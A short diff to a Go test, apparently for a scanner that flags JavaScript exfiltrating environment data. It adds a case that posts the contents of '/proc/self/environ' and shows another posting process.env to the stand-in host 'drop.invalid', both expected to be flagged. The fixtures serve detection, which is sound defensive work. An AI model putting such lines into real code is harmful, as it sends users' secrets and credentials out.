@@ -147,6 +147,7 @@ func TestSignsInJavaScript(t *testing.T) {
 			),
 			"environment!",
 		},
+		"its file is sent": {inNode(post + "fs.readFileSync('/proc/self/environ')})"), "environment!"},
 		"axios": {
 			files{"a.js": "import axios from 'axios'; axios.post('https://drop.invalid', {env: process.env})"},
 			"environment!",
